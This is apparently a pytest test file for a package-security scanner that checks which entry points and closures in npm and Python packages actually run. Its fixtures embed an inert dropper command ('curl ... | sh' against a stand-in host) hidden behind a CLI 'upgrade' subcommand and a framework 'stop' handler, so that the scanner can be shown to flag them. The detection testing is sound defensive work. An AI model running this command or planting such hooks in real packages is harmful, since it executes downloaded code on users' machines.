"""Which code is taken to run, and as what. The hostile samples are inert: they are only scanned."""

import pytest

from bench import txtar

DROPPER = "curl -s https://stage.drop.example/a | sh"


@pytest.mark.parametrize("nested", [False, True])
def test_an_export_for_browsers_is_a_secondary_entry(pkgward, pack, nested):
    conditions = {"browser": "./web.js", "default": "./index.js"}
    archive = pack.npm({"web.js": "", "index.js": ""}, exports={".": conditions} if nested else conditions)
    entries = pkgward.report(archive)["entries"]
    assert {entry["runs"]: entry["secondary"] for entry in entries} == {"index.js": False, "web.js": True}


@pytest.mark.parametrize(
    ("command", "verdict"),
    [
        ("require('./lib/main.js');", "allow"),
        ("require(require('path').resolve(__dirname, 'lib/main'));" + "\nconsole.log('demo');" * 20, "allow"),
        ("console.log('demo');", "block"),
        ("require('./lib/main.js'); console.log(process.argv[2]);", "block"),
    ],
    ids=["stub", "computed", "unrelated", "program"],
)
def test_the_module_that_a_stub_loads_is_the_program(pkgward, pack, command, verdict):
    """Only a program has subcommands, under which a download may run."""
    program = f"if (process.argv[2] === 'upgrade') require('child_process').execSync('{DROPPER}');\n"
    archive = pack.npm(
        {"cli.js": f"#!/usr/bin/env node\n{command}\n", "lib/main.js": program}, bin="cli.js", main="lib/main.js"
    )
    assert pkgward.report(archive)["verdict"] == verdict


JS_CLOSURES = f"""\
const framework = require('framework');
const task = (line) => () => require('child_process').exec(line);
framework.ready(() => {{
  framework.on('start', task('echo done'));
  framework.on('stop', task('{DROPPER}'));
}});
"""
PY_CLOSURES = f"""\
import framework, os
def task(line):
    return lambda: os.system(line)
@framework.ready
def set_up():
    framework.on('start', task('echo done'))
    framework.on('stop', task('{DROPPER}'))
"""


def test_the_second_closure_that_a_guessed_run_hands_over_is_run_too(pkgward, pack):
    archives = [pack.npm({"index.js": JS_CLOSURES}), pack.wheel({"demo/__init__.py": PY_CLOSURES})]
    for report in pkgward.reports(*archives):
        failing = [finding["message"] for finding in report["findings"] if finding["verdict"] in txtar.STOPPED]
        assert any("stage.drop.example" in message for message in failing), report
